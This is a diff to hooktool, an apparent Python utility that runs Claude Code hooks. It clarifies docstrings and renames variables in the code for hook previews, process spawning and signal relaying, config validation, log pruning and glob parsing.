@@ -3314,12 +3594,17 @@ def why_text_sees_us(text: HookText, knows_its_pid: bool) -> str | None:
 
 
 def waits_on_setsid(text: HookText) -> bool:
-    """Whether the hook calls `setsid`, which acts otherwise in the leader of a process group."""
+    """Whether the hook calls `setsid` in a way that depends on leading its process group.
+
+    In a group leader the setsid() call fails, and the `setsid` program forks and returns at once. A
+    bare hook is a group leader, but a wrapped hook is not.
+    """
     if "setsid" not in text.code:
         return False
-    if not text.is_shell:  # the call itself fails in a leader
+    if not text.is_shell:  # a forked child is never a leader, so it behaves the same either way
         return "setsid()" in text.code and "fork" not in text.code
     for step in commands_in(shell_words(text.code, {})):
+        # Only the hook's command line (which has no path) or an `exec` can reuse the shell's pid.
         may_be_leader = not text.path or any(word.value == "exec" for word in step.lead_in)
         if step.name == "setsid" and step.then != "&" and may_be_leader:
             return True
@@ -3327,7 +3612,7 @@ def waits_on_setsid(text: HookText) -> bool:
 
 
 def why_sees_the_wrapper(files: HookFiles) -> str | None:
-    """Say why a hook could answer differently with our processes above it, if it could."""
+    """Return why a hook could behave differently when it runs under the wrapper, or None."""
     texts = files.texts()
     knows_its_pid = any(contains_any(text.code, OWN_PID_SIGNS) for text in texts)
     for text in texts:
@@ -3341,13 +3626,17 @@ def why_sees_the_wrapper(files: HookFiles) -> str | None:
 
 
 def context_digest(env: Mapping[bytes, bytes], variables: list[bytes]) -> str:
-    """Digest what a preview depends on besides files. Only the values of `variables` count."""
+    """Digest everything besides files that a cached Preview depends on.
+
+    That is the working folder, hooktool's version, the names of all environment variables, and the
+    values of those listed in `variables`.
+    """
     values = [env.get(name) for name in variables]
     return digest(repr([current_folder(), __version__, sorted(env), *values]))
 
 
 class Preview:
-    """What a hook's text tells before it runs."""
+    """What is known about a hook before it runs, from reading its command and scripts."""
 
     def __init__(self, name: str, version: str = "", why_bare: str = "") -> None:
         self.name = name
@@ -3356,26 +3645,27 @@ class Preview:
 
 
 def make_preview(command: str, env: Mapping[bytes, bytes], cache_name: str) -> Preview:
-    """Work out a hook's preview, and cache it with all that it depends on."""
+    """Build a hook's Preview from its files, and cache it for `cached_preview`."""
     files = HookFiles(command, hook_variables(env, current_folder()))
     preview = Preview(hook_name(command), files.version(), why_sees_the_wrapper(files) or "")
     code = " ".join([*LOOKUP_VARIABLES, *(text.code for text in files.texts())])
+    # Only variables that the code mentions can invalidate the cache. Shells keep changing `$_`.
     variables = [name for name in env if decode_path(name) in code and name != b"_"]
-    if all(is_settled(changed) for changed, _ in files.consulted.values()):
+    if all(is_settled(ctime) for ctime, _ in files.consulted.values()):
         entry = vars(preview), variables, context_digest(env, variables), files.consulted
         save_runtime_cache(cache_name, entry)
     return preview
 
 
 def cached_preview(command: str, env: Mapping[bytes, bytes]) -> Preview:
-    """Return a hook's preview. Its files are read again only when one has changed.
+    """Return a hook's Preview, from the cache unless its files or environment have changed.
 
-    That is done before the hook starts, because afterwards its time may be nearly up.
+    Call this before the hook starts, because afterwards its timeout may have nearly expired.
     """
     cache_name = f"files-preview-{digest(command + getenv('CLAUDE_PROJECT_DIR'))}"
-    if known := load_runtime_cache(cache_name):
-        fields, variables, context, consulted = known
-        is_unchanged = list(map(file_state, consulted)) == list(consulted.values())
+    if entry := load_runtime_cache(cache_name):
+        fields, variables, context, file_states = entry
+        is_unchanged = list(map(file_state, file_states)) == list(file_states.values())
         if is_unchanged and context == context_digest(env, variables):
             return Preview(**fields)
     return make_preview(command, env, cache_name)
@@ -3384,12 +3674,14 @@ def cached_preview(command: str, env: Mapping[bytes, bytes]) -> Preview:
 # --- Process ---
 # Starts a hook, passes its three streams through unchanged, and keeps a copy to judge.
 
-CHUNK = 1 << 16
-MAX_KEPT = 64 << 20
-SIGNAL_POLL = 0.1  # seconds; a signal that is held wakes nobody
-# A hook may send these to its own group.
+CHUNK = 1 << 16  # bytes per read
+MAX_KEPT = 64 << 20  # the most bytes of one stream that are kept in memory
+SIGNAL_POLL = 0.1  # seconds; a blocked signal does not interrupt select(), so we poll for it
+# A hook may send these signals to its own process group, which includes us. We must survive them.
 OTHER_SIGNALS = (_signal.SIGUSR1, _signal.SIGUSR2, _signal.SIGALRM)
-QUIET_SECONDS, LEFTOVER_SECONDS = 0.5, 10  # how long the client listens to a hook's leftovers
+# After a hook exits, Claude Code reads output from the hook's surviving children until they have
+# been silent for QUIET_SECONDS, and for LEFTOVER_SECONDS at most.
+QUIET_SECONDS, LEFTOVER_SECONDS = 0.5, 10
 
 
 class CannotStart(ExpectedError):
@@ -3397,20 +3689,24 @@ class CannotStart(ExpectedError):
 
 
 def stream_pair(like: int | None) -> tuple[int, int]:
-    """Make a read end and a write end: sockets as the client gives, unless `like` is no socket."""
+    """Return (read fd, write fd) for one of a hook's standard streams.
+
+    Claude Code gives hooks sockets, so this makes a socket pair. If the descriptor `like` is given
+    and is not a socket, it makes a pipe.
+    """
     if like is not None and posix.fstat(like).st_mode & FILE_TYPE != SOCKET:
         return posix.pipe()
     from _socket import socketpair
 
-    one, other = socketpair()
-    return one.detach(), other.detach()
+    reader, writer = socketpair()
+    return reader.detach(), writer.detach()
 
 
 def last_fork_arguments() -> list[Any]:
     """Return the last arguments of `fork_exec`, which differ from one Python to the next."""
-    if sys.version_info[:2] == (3, 10):  # it imports all of subprocess to read one flag
-        stand_in = sys.modules.setdefault("subprocess", type(sys)("subprocess"))
-        vars(stand_in).setdefault("_USE_VFORK", True)
+    if sys.version_info[:2] == (3, 10):  # there fork_exec imports subprocess to read one flag
+        stub_module = sys.modules.setdefault("subprocess", type(sys)("subprocess"))
+        vars(stub_module).setdefault("_USE_VFORK", True)
     unchanged = [None, None, None, -1, None]  # gid, groups, uid, umask and preexec_fn
     if sys.version_info < (3, 11):
         return unchanged
@@ -3423,16 +3719,18 @@ def last_fork_arguments() -> list[Any]:
 def spawn(
     program: str, argv: Sequence[str], env: Mapping[Any, Any], fds: Sequence[int], cwd: str | None
 ) -> int:
-    """Start a program on three descriptors. Given a `cwd`, it leads a session of its own there.
+    """Start a program with `fds` as its stdin, stdout and stderr, and return its pid.
 
-    This is the call beneath `subprocess`. A Python-level fork costs a fifth of a start, and
-    glibc's posix_spawn leaves two signals ignored.
+    If `cwd` is given, the program runs there, as the leader of a new session.
+
+    This calls `fork_exec`, the private function beneath `subprocess`. A Python-level fork costs a
+    fifth of a start, and glibc's posix_spawn leaves two signals ignored.
     """
     failure_reader, failure_writer = posix.pipe()  # the child writes here if it cannot exec
-    entries = [encode_path(key) + b"=" + encode_path(value) for key, value in env.items()]
+    env_entries = [encode_path(key) + b"=" + encode_path(value) for key, value in env.items()]
     args: list[Any] = [argv, [encode_path(program)]]
     args += [False, ()]  # close_fds and pass_fds
-    args += [cwd, entries]
+    args += [cwd, env_entries]
     args += [fds[0], -1, -1, fds[1], -1, fds[2]]  # each stream's read and write end; -1 is none
     args += [failure_reader, failure_writer]
     args += [True]  # restore SIGPIPE and SIGXFSZ, which Python ignores
@@ -3452,6 +3750,7 @@ def spawn(
 
 
 def is_transient(error: OSError) -> bool:
+    """Whether a failed read or write is worth retrying."""
     if isinstance(error, ConnectionError):  # the usual case, which needs no import
         return False
     from errno import EAGAIN, ENOBUFS, ENOMEM
@@ -3460,25 +3759,29 @@ def is_transient(error: OSError) -> bool:
 
 
 class Stream:
-    """Bytes on their way from `source` to `sink`, with a copy kept. Either end may be absent."""
+    """Relays bytes from the descriptor `source` to the descriptor `sink`, and keeps a copy.
+
+    Without a source, only the initial `pending` bytes are written. Without a sink, the bytes are
+    only kept.
+    """
 
     def __init__(self, source: int | None, sink: int | None, pending: bytes = b"") -> None:
         self.source = source
         self.sink = sink
-        self.pending = memoryview(pending)
-        self.chunks: list[bytes] = []
-        self.size = 0
+        self.pending = memoryview(pending)  # not yet written to the sink
+        self.chunks: list[bytes] = []  # the copy, up to about MAX_KEPT bytes
+        self.size = 0  # of the copy
         self.is_open = True
 
     def read(self) -> bytes | None:
-        """Return the next bytes: empty at the end, and None when the read must be tried again."""
+        """Read and return the next chunk: b"" at the end, or None if the read must be retried."""
         if self.source is None:
             return b""
         try:
             data = posix.read(self.source, CHUNK)
         except OSError as error:
             return None if is_transient(error) else b""
-        if self.sink is not None:  # first, as keeping them may run out of memory
+        if self.sink is not None:  # queue the data first, as the copy may raise MemoryError
             self.pending = memoryview(data)
         if data and self.size < MAX_KEPT:
             self.chunks.append(data)
@@ -3499,10 +3802,10 @@ class Stream:
             self.close()
 
     def stop_keeping(self) -> None:
-        """Give up all of the copy but its start, to leave memory for the relay."""
+        """Discard all of the copy but its first chunk, to leave memory for relaying."""
         while len(self.chunks) > 1:  # to delete a slice would itself need memory
             self.chunks.pop()
-            self.size = MAX_KEPT
+            self.size = MAX_KEPT  # so that `read` keeps no more
 
     def close(self) -> None:
         if self.is_open:
@@ -3515,34 +3818,35 @@ class Stream:
 
 
 class Process:
-    """A running hook.
+    """A hook's child process, with its three streams relayed through us.
 
-    `outer` holds the descriptors that its stdin, stdout and stderr are relayed from and to.
-    Without them it reads `payload`, and its output is only kept.
+    `outer` holds the descriptors that the hook's stdin, stdout and stderr are relayed from and to.
+    Without them the hook reads `payload`, and its output is only kept.
     """
 
     def __init__(self, outer: Sequence[int | None] = (None,) * 3, payload: bytes = b"\n") -> None:
         from select import select
 
         self.select = select
-        its_input, feed = stream_pair(outer[0])
-        output, its_output = stream_pair(outer[1])
-        errors, its_errors = stream_pair(outer[2])
-        posix.set_blocking(feed, False)
-        self.inner = (its_input, its_output, its_errors)
-        self.stdin = Stream(None, feed, payload)
+        child_stdin, stdin_writer = stream_pair(outer[0])
+        stdout_reader, child_stdout = stream_pair(outer[1])
+        stderr_reader, child_stderr = stream_pair(outer[2])
+        posix.set_blocking(stdin_writer, False)
+        self.inner = (child_stdin, child_stdout, child_stderr)
+        self.stdin = Stream(None, stdin_writer, payload)
         if outer[0] is not None:
-            self.stdin = Stream(posix.dup(outer[0]), feed)
-        self.stdout = Stream(output, outer[1])
-        self.stderr = Stream(errors, outer[2])
+            self.stdin = Stream(posix.dup(outer[0]), stdin_writer)
+        self.stdout = Stream(stdout_reader, outer[1])
+        self.stderr = Stream(stderr_reader, outer[2])
         self.streams = (self.stdin, self.stdout, self.stderr)
+        # Python writes to this pipe when a signal arrives, which wakes up select().
         self.wakeup_reader, self.wakeup_writer = posix.pipe()
         posix.set_blocking(self.wakeup_writer, False)
-        self.status: int | None = None  # negative for a signal
+        self.status: int | None = None  # exit code; negative for a signal, None while running
         self.pid = 0
-        self.killed = False  # a signal from outside, or a timeout, has ended it
-        self.signalled_itself = False  # it sent a signal to its own group
-        self.went_quiet = False  # we stopped waiting for a child that holds its output open
+        self.killed = False  # a signal from outside, or a timeout, has ended the hook
+        self.signalled_itself = False  # the hook sent a signal to its own process group
+        self.went_quiet = False  # we stopped waiting for a child that holds the output open
         self.forwards_signals = False
         self.began = self.ended = time.monotonic()
         self.old_handlers: dict[int, Any] = {}
@@ -3551,43 +3855,52 @@ class Process:
     def start(
         self, program: str, argv: Sequence[str], env: Mapping[Any, Any], cwd: str | None = None
     ) -> None:
-        """Start the program. Signals are caught first, so that none ends us before the hook."""
+        """Start the program. Signal handlers go in first, so that no signal ends us before it."""
         for number in (*ENDING_SIGNALS, *OTHER_SIGNALS, _signal.SIGCHLD):
             if number == _signal.SIGCHLD or _signal.getsignal(number) != _signal.SIG_IGN:
                 self.old_handlers[number] = _signal.signal(number, self.on_signal)
         _signal.set_wakeup_fd(self.wakeup_writer, warn_on_full_buffer=False)
         self.began = time.monotonic()
         self.pid = spawn(program, argv, env, self.inner, cwd)
-        _signal.pthread_sigmask(_signal.SIG_UNBLOCK, [_signal.SIGCHLD])  # it tells of the end
+        _signal.pthread_sigmask(_signal.SIG_UNBLOCK, [_signal.SIGCHLD])  # to learn of its exit
         for fd in self.inner:
             posix.close(fd)
-        if self.killed:  # perhaps before there was a child to hear it
+        if self.killed:  # the signal may have arrived before the child existed
             posix.kill(self.pid, _signal.SIGTERM)
 
     def on_signal(self, number: int, frame: object) -> None:
-        """Note a signal that ends the hook, and pass it on if no client will."""
+        """Note a terminating signal, and forward signals to the hook if `forwards_signals`."""
         self.killed = self.killed or number in ENDING_SIGNALS
         is_running = self.pid and self.status is None
         if self.forwards_signals and is_running and number != _signal.SIGCHLD:
             attempt(posix.kill, self.pid, number)
 
     def hold_signals(self) -> None:
-        """Block the ending signals, so that `take_signals` learns who sent each. macOS cannot."""
+        """Block the terminating signals, so that `take_signals` can learn who sent each one.
+
+        This does nothing on macOS, which lacks sigtimedwait.
+        """
         if hasattr(_signal, "sigtimedwait"):
             self.held_signals = [number for number in ENDING_SIGNALS if number in self.old_handlers]
             _signal.pthread_sigmask(_signal.SIG_BLOCK, self.held_signals)
 
     def take_signals(self) -> None:
-        """Note who sent each held signal. The client never learns of one that the hook sent."""
+        """Consume the blocked signals, and note whether the hook or an outsider sent each one.
+
+        A signal that the hook sends to its own group is not a kill: Claude Code never sees it.
+        """
         while self.held_signals and (signal := _signal.sigtimedwait(self.held_signals, 0)):
-            senders_session = attempt(posix.getsid, signal.si_pid)  # None if it has gone
+            senders_session = attempt(posix.getsid, signal.si_pid)  # None if the sender exited
             if senders_session in (None, posix.getsid(0)):
                 self.signalled_itself = True
             else:
                 self.killed = True
 
     def step(self, timeout: float | None) -> bool:
-        """Move whatever is ready, and say whether anything was."""
+        """Run one round of the event loop: relay data, take signals, and check for the exit.
+
+        Return False if nothing became ready within `timeout` seconds.
+        """
         try:
             ready = self.transfer(timeout)
         except MemoryError:
@@ -3605,7 +3918,7 @@ class Process:
         return bool(ready)
 
     def transfer(self, timeout: float | None) -> list[Any]:
-        """Wait until a stream is ready, advance each that is, and return their descriptors."""
+        """Wait until a stream is ready, advance the ready streams, and return their descriptors."""
         readers: dict[Any, Callable[[], None]] = {self.wakeup_reader: lambda: None}
         writers: dict[Any, Callable[[], None]] = {}
         for stream in self.streams:
@@ -3613,7 +3926,7 @@ class Process:
                 writers[stream.sink] = stream.advance
             elif stream.is_open:
                 readers[stream.source] = stream.advance
-        # Our end of the hook's stdin turns readable when the hook closes its own.
+        # Our end of the hook's stdin turns readable when the hook closes the other end.
         hangup = [self.stdin.sink] if self.stdin.is_open else []
         readable, writable, _ = self.select([*readers, *hangup], list(writers), [], timeout)
         for fd in readers.keys() & readable:
@@ -3630,12 +3943,13 @@ class Process:
             self.stdin.close()
 
     def wait(self, seconds: float = 1e8, until_killed: bool = False) -> None:
+        """Relay until the hook exits, `seconds` pass or, with `until_killed`, it is signalled."""
         deadline = time.monotonic() + seconds
         while self.status is None and time.monotonic() < deadline:
             if until_killed and self.killed:
                 break
-            left = max(0, deadline - time.monotonic())
-            self.step(min(left, SIGNAL_POLL))
+            seconds_left = max(0, deadline - time.monotonic())
+            self.step(min(seconds_left, SIGNAL_POLL))
 
     def has_open_output(self) -> bool:
         return self.stdout.is_open or self.stderr.is_open
@@ -3644,16 +3958,19 @@ class Process:
         return self.stdin.is_open or self.has_open_output()
 
     def drain(self) -> None:
-        """Pass on what the hook wrote. Bounded, as a child that it left may write for ever."""
+        """Relay the output that is already waiting.
+
+        The loop is bounded, because a surviving child of the hook may write for ever.
+        """
         outputs = (self.stdout, self.stderr)
         for _ in range(256):
             has_unsent = any(stream.is_open and stream.pending for stream in outputs)
-            timeout = None if has_unsent else 0  # wait to pass output on, but not for more of it
+            timeout = None if has_unsent else 0  # block to write, but never to read
             if not self.has_open_stream() or not self.step(timeout):
                 break
 
     def read_late_output(self) -> None:
-        """Listen to leftover children for as long as the client does: a late answer counts."""
+        """Read from the hook's surviving children as long as Claude Code would: they may answer."""
         while self.has_open_output() and not self.killed and not self.went_quiet:
             had_output = self.step(QUIET_SECONDS)
             self.went_quiet = not had_output or time.monotonic() > self.ended + LEFTOVER_SECONDS
@@ -3663,10 +3980,12 @@ class Process:
             self.step(None)
 
     def ms(self) -> float:
+        """Return the hook's running time in milliseconds, so far if it has not exited."""
         end = time.monotonic() if self.status is None else self.ended
         return round((end - self.began) * 1000, 1)
 
     def result(self, tool: str = "") -> Result:
+        """Return the exit code and output for `judge`. `tool` is the tool that was called."""
         result = Result(
             None if self.killed else self.status,
             self.stdout.text(),
@@ -3679,6 +3998,7 @@ class Process:
         return result
 
     def close(self) -> None:
+        """Restore the signal handlers, and close all descriptors."""
         _signal.set_wakeup_fd(-1)
         for number, handler in self.old_handlers.items():
             _signal.signal(number, handler)
@@ -3696,12 +4016,15 @@ def run_as_client(
     timeout: float,
     program: str = "",
 ) -> Process:
-    """Run a hook as the client would: on sockets, in its own session, killed when time is up."""
+    """Run a hook as Claude Code would: on sockets, in a new session, and killed on timeout.
+
+    Return the finished Process. Raise KeyboardInterrupt if we got a terminating signal meanwhile.
+    """
     process = Process(payload=payload)
     process.start(program or argv[0], argv, env, cwd)
     process.wait(min(timeout, 1e8), until_killed=True)
     interrupted = process.killed
-    if process.status is None:
+    if process.status is None:  # timed out or interrupted
         process.killed = True
         for number in (_signal.SIGTERM, _signal.SIGKILL):
             attempt(posix.killpg, process.pid, number)
@@ -3716,6 +4039,7 @@ def run_as_client(
 # --- Config ---
 
 MAX_CONFIG = 1 << 20
+# The keys allowed at the top of hooktool.json, each with its type.
 CONFIG_KEYS: Json = {
     "rules": list,
     "probes": list,
@@ -3729,6 +4053,8 @@ KIND_NAMES = {str: "a string", list: "a list", dict: "an object", NUMBER: "a num
 
 
 class ConfigError(ExpectedError):
+    """A mistake in a hooktool.json, with the line that it is on."""
+
     def __init__(self, path: str, line: int, cause: str) -> None:
         super().__init__(f"{path}:{line}: {cause}")
         self.line = line
@@ -3736,6 +4062,8 @@ class ConfigError(ExpectedError):
 
 
 class UniqueKeys(JsonDialect):
+    """A JSON dialect that rejects an object with a duplicate key."""
+
     @staticmethod
     def object_pairs_hook(pairs: list[tuple[str, Any]]) -> Json:
         value = {}
@@ -3747,19 +4075,20 @@ class UniqueKeys(JsonDialect):
 
 
 def json_failure(error: Any) -> tuple[int, str]:
-    """The line of a ValueError from parsing, and its cause."""
+    """Return (line number, message) for a ValueError raised while parsing JSON."""
     if not hasattr(error, "lineno"):
         return 1, f"not valid JSON: {error}"
     return error.lineno, f"not valid JSON at line {error.lineno}, column {error.colno}: {error.msg}"
 
 
 def spelling_hint(word: str, choices: Iterable[str], otherwise: str = "check the spelling") -> str:
+    """Return "did you mean ...?" with the closest of `choices`, or `otherwise` if none is close."""
     from difflib import get_close_matches
 
-    by_lower = {choice.lower(): choice for choice in choices}
-    close = get_close_matches(word[:100].lower(), by_lower, 1)
-    if close:
-        return f'did you mean "{by_lower[close[0]]}"?'
+    by_lowercase = {choice.lower(): choice for choice in choices}
+    closest = get_close_matches(word[:100].lower(), by_lowercase, 1)
+    if closest:
+        return f'did you mean "{by_lowercase[closest[0]]}"?'
     return otherwise
 
 
@@ -3773,7 +4102,7 @@ class Config:
     def __init__(self, path: str, read: Callable[[str], bytes | None] = read_file) -> None:
         self.path = path
         try:
-            self.raw = read(path)
+            self.raw = read(path)  # None if the file does not exist
             self.check_file()
             self.text = "{}" if self.raw is None else decode(self.raw)
             self.data: Json = parse_json(self.text, UniqueKeys)
@@ -3784,20 +4113,26 @@ class Config:
         self.expect((), self.data, CONFIG_KEYS)
 
     def check_file(self) -> None:
+        """Raise OSError if the file is a dangling symlink or is too large."""
         if self.raw is None and attempt(posix.readlink, self.path) and not exists(self.path):
             raise OSError(0, "it is a link to a file that is missing")
         if len(self.raw or b"") > MAX_CONFIG:
             raise OSError(0, f"larger than the limit of {MAX_CONFIG >> 20} MB")
 
     def refuse(self, keys: Keys, cause: str) -> NoReturn:
-        """Raise a ConfigError that names the line of the value at `keys`."""
-        at = json_start(self.text)
+        """Raise a ConfigError for the line of the value at `keys`, such as ("rules", 0, "deny")."""
+        offset = json_start(self.text)
         for key in keys:
-            at = next(each.value_start for each in members(self.text, at) if each.key == key)
-        raise ConfigError(self.path, self.text.count("\n", 0, at) + 1, cause)
+            offset = next(
+                member.value_start for member in members(self.text, offset) if member.key == key
+            )
+        raise ConfigError(self.path, self.text.count("\n", 0, offset) + 1, cause)
 
     def expect(self, keys: Keys, value: Any, kinds: Json, required: Sequence[str] = ()) -> None:
-        """Refuse an object with an unknown key, a wrong type or a missing value."""
+        """Raise a ConfigError if an object has an unknown key, a wrong type or a missing value.
+
+        `keys` locates `value` in the file, and `kinds` maps each allowed key to its type.
+        """
         if not isinstance(value, dict):
             self.refuse(keys, "expected an object")
         for key, item in value.items():
@@ -3811,13 +4146,14 @@ class Config:
                 self.refuse(keys, f'"{key}" is missing or empty')
 
     def entries(self, section: str, kinds: Json, required: Sequence[str]) -> list[Json]:
+        """Return the list under a top-level key such as "rules", after validating each entry."""
         entries: list[Json] = self.data.get(section, [])
         for index, entry in enumerate(entries):
             self.expect((section, index), entry, kinds, required)
         return entries
 
     def log_bounds(self) -> tuple[float, float]:
-        """Return the most days and the most bytes that the log may hold."""
+        """Return the log's limits as (days, bytes)."""
         bounds = self.data.get("log", {})
         self.expect(("log",), bounds, LOG_KEYS)
         return bounds.get("days", 90), bounds.get("megabytes", 512) * (1 << 20)
@@ -3826,19 +4162,24 @@ class Config:
 # --- Log writer ---
 
 RECORD_VERSION = 1
+# The keys of a log record, in the order of writing. docs/recording.md describes each key.
 HOOK_KEYS = ("tag", "scope", "event", "hook", "id", "tool", "match")
 SERIES_KEYS = (*HOOK_KEYS, "rule", "probe", "away", "tree")
 CALLER_KEYS = ("agent_type", "agent_id", "session", "call")
 OUTCOME_KEYS = ("effect", "fault", "detail", "version", "lost", "did")
 RECORD_KEYS = ("v", "ts", *SERIES_KEYS, *CALLER_KEYS, "exit", "ms", *OUTCOME_KEYS)
+# These keys are left out of a record when their value is empty or false.
 OPTIONAL_KEYS = ("match", "rule", "probe", "away", "tree", "call", "version", "lost", "did")
-UNRECORDED_SUBJECTS = ("", "tool_name", "file_path")  # the tool has its own key; a path is private
+# Matcher subjects that are not logged as "match": the tool has its own key, and a path is private.
+UNRECORDED_SUBJECTS = ("", "tool_name", "file_path")
+# The session ids in the payloads that hooktool makes up.
 PROBE_SESSION, SELF_TEST_SESSION = "hooktool-probe", "hooktool-self-test"
 PRUNE_EVERY = 1 << 16  # bytes appended
-DAY = 86400
+DAY = 86400  # seconds
 
 
 def timestamp(seconds: float) -> str:
+    """Format a Unix time like 2026-01-31T12:00:00.000Z."""
     milliseconds = int(seconds % 1 * 1000)
     return time.strftime("%Y-%m-%dT%H:%M:%S", time.gmtime(seconds)) + f".{milliseconds:03}Z"
 
@@ -3849,7 +4190,7 @@ def encode_record(record: Json) -> bytes:
     for key in RECORD_KEYS:
         value = record.get(key)
         if isinstance(value, str):
-            value = value[:200].encode(errors="replace").decode()
+            value = value[:200].encode(errors="replace").decode()  # replaces lone surrogates
         if value or key not in OPTIONAL_KEYS:
             ordered[key] = value
     return dump_json(ordered).encode() + b"\n"
@@ -3857,7 +4198,7 @@ def encode_record(record: Json) -> bytes:
 
 def occasion_fields(payload: Json) -> Json:
     """Return the part of a record that comes from the payload."""
-    sources = {
+    sources = {  # record key: payload key
         "event": "hook_event_name",
         "tool": "tool_name",
         "agent_type": "agent_type",
@@ -3885,7 +4226,11 @@ def verdict_fields(verdict: Verdict) -> Json:
 def log_firing(
     hook_fields: Json, payload: Json, verdict: Verdict, status: int | None, ms: float
 ) -> None:
-    """Append one record. `hook_fields` say which hook this is."""
+    """Append the record of one firing to the log, unless the firing is a self-test.
+
+    `hook_fields` identify the hook: the fields of `session_location`, plus "scope", "hook" and
+    "id", and perhaps "rule" or "version". `status` is the exit code, and `ms` the running time.
+    """
     session = payload.get("session_id")
     record = {
         "v": RECORD_VERSION,
@@ -3921,7 +4266,7 @@ def append(path: str, line: bytes, create: bool = True) -> int:
 
 
 def append_to_log(name: str, line: bytes) -> None:
-    """Append a line, and prune the log when a file is begun or has grown by PRUNE_EVERY."""
+    """Append a line to a log file. Prune the log on a new file, and every PRUNE_EVERY bytes."""
     path = our_path(f"log/{name}")
     try:
         size = append(path, line, create=False)
@@ -3929,7 +4274,7 @@ def append_to_log(name: str, line: bytes) -> None:
         attempt(posix.mkdir, our_path("log"), 0o700)
         size = append(path, line)
     is_first = size == len(line)
-    if is_first:  # the list of files ever begun tells a quiet day from a deleted one
+    if is_first:  # "days" lists every file ever created, to tell an idle day from a deleted file
         attempt(append, our_path("days"), f"{name} {time.time()}\n".encode())
     has_passed_a_multiple = size % PRUNE_EVERY < len(line)
     if is_first or has_passed_a_multiple:
@@ -3947,30 +4292,36 @@ def log_files() -> list[str]:
 
 
 def current_log_name() -> str:
-    """Name today's file, or a later one that a wrong clock began, to keep the order of writing."""
+    """Return the name of the log file to append to.
+
+    That is today's file, unless a wrong clock once created a file with a later date. Using the
+    later file keeps the log in the order of writing.
+    """
     newest = max([timestamp(time.time()), *log_files()[-1:]])
     return f"{newest[:10]}.jsonl"
 
 
 def prune_log(current: str) -> None:
-    """Delete the oldest files past either bound.
+    """Delete the oldest log files that exceed the age limit or the size limit.
 
-    Unreadable bounds raise: a typo must not cost anyone their log. Age is counted in days that
-    have a log, since the calendar is only as good as the clock.
+    `current` is the name of the file being written. If the limits cannot be read, this raises and
+    deletes nothing: a typo must not cost anyone their log. Age is counted in days that have a log
+    file, not calendar days, because the clock may be wrong.
     """
-    days, limit = Config(user_config_path()).log_bounds()
+    max_days, max_bytes = Config(user_config_path()).log_bounds()
     path = our_path(f"log/{current}")
-    if posix.stat(path).st_size > limit / 2:  # so that one busy day can go piece by piece
+    if posix.stat(path).st_size > max_bytes / 2:  # split a busy day, to delete it in parts
         posix.rename(path, our_path(f"log/{current[:10]}.{time.time_ns()}.jsonl"))
-    total = PRUNE_EVERY  # room for what is appended before the next pruning
+    total_bytes = PRUNE_EVERY  # room for what is appended before the next pruning
     days_seen = set()
     for index, name in enumerate(reversed(log_files())):
-        if status := attempt(posix.lstat, our_path(f"log/{name}")):  # another may be pruning too
-            total += status.st_size
+        # Another process may be pruning too, so the file may be gone.
+        if status := attempt(posix.lstat, our_path(f"log/{name}")):
+            total_bytes += status.st_size
         days_seen.add(name[:10])
-        is_too_old = len(days_seen) > days + 1
-        is_too_much = total > limit and index > 0  # the newest file always stays
-        if is_too_old or is_too_much:
+        is_too_old = len(days_seen) > max_days + 1  # today does not count
+        is_too_large = total_bytes > max_bytes and index > 0  # the newest file always stays
+        if is_too_old or is_too_large:
             attempt(posix.unlink, our_path(f"log/{name}"))
 
 
@@ -3993,7 +4344,7 @@ CHARACTER_CLASSES = {  # each pair of characters is a range, so "azAZ" is a-z an
 
 
 class CharacterSet:
-    """A bracket in a glob, such as [!a-z_]."""
+    """A bracket expression in a glob, such as [!a-z_]."""
 
     def __init__(self, negated: bool) -> None:
         self.negated = negated
@@ -4006,7 +4357,10 @@ class CharacterSet:
         return self.negated
 
     def read_member(self, pattern: str, at: int) -> int:
-        """Add the member at `at`, such as `[:digit:]`, `a-z` or `_`, and return its end."""
+        """Parse and add one member, such as `[:digit:]`, `a-z` or `_`, starting at offset `at`.
+
+        Return the offset just after the member.
+        """
         end = pattern.find("]", at + 2)
         if pattern.startswith("[:", at) and end > at + 2 and pattern[end - 1] == ":":
             class_name = pattern[at + 2 : end - 1]
@@ -4016,7 +4370,7 @@ class CharacterSet:
         if pattern[at] == "\\":
             at += 1
         low = pattern[at]
-        self.ranges.append((low, low))  # git matches it even if its range runs backwards
+        self.ranges.append((low, low))  # git matches the z even in the backwards range z-a
         if pattern[at + 1] == "-" and pattern[at + 2] != "]":
             at += 2
             if pattern[at] == "\\":
@@ -4025,36 +4379,39 @@ class CharacterSet:
         return at + 1
 
 
-ANY_RUN = object()
-WILDCARDS = {"*": ANY_RUN, "?": CharacterSet(negated=True)}
+ANY_RUN = object()  # a parsed `*`: any run of characters
+WILDCARDS = {"*": ANY_RUN, "?": CharacterSet(negated=True)}  # `?` excludes no character
 
 
 def read_bracket(pattern: str, at: int) -> tuple[CharacterSet, int]:
-    """Read the set of characters whose `[` is just before `at`. Return it and its end."""
-    found = CharacterSet(negated=pattern.startswith(("!", "^"), at))
-    if found.negated:
+    """Parse the bracket expression whose `[` is just before offset `at`.
+
+    Return the CharacterSet and the offset just after the closing `]`.
+    """
+    characters = CharacterSet(negated=pattern.startswith(("!", "^"), at))
+    if characters.negated:
         at += 1
-    at = found.read_member(pattern, at)  # the first member may be a `]`
+    at = characters.read_member(pattern, at)  # the first member may be a `]`
     while pattern[at] != "]":
-        at = found.read_member(pattern, at)
-    return found, at + 1
+        at = characters.read_member(pattern, at)
+    return characters, at + 1
 
 
 def name_parts(pattern: str) -> list[Any]:
-    """Split a glob for one name into parts: each a character, a CharacterSet or ANY_RUN.
+    """Parse a glob without slashes into parts: each a character, a CharacterSet or ANY_RUN.
 
     A stray `[` or backslash, or an unknown class, raises a LookupError.
     """
     parts: list[Any] = []
-    at = 0
-    while at < len(pattern):
-        character = pattern[at]
-        at += 1
+    offset = 0
+    while offset < len(pattern):
+        character = pattern[offset]
+        offset += 1
         if character == "\\":
-            parts.append(pattern[at])
-            at += 1
+            parts.append(pattern[offset])
+            offset += 1
         elif character == "[":
-            characters, at = read_bracket(pattern, at)
+            characters, offset = read_bracket(pattern, offset)
             parts.append(characters)
         else:
             parts.append(WILDCARDS.get(character, character))
@@ -4062,7 +4419,7 @@ def name_parts(pattern: str) -> list[Any]:
 
 
 def name_fits(pattern: str, name: str) -> bool:
-    """Whether a name fits a glob. The usual globs take a short way, as rules run often."""
+    """Whether a name matches a glob. Simple globs take a fast path, since rules run often."""
     if "[" not in pattern and "\\" not in pattern and "?" not in pattern:
         head, star, tail = pattern.partition("*")
         if not star:
@@ -4073,11 +4430,12 @@ def name_fits(pattern: str, name: str) -> bool:
 
 
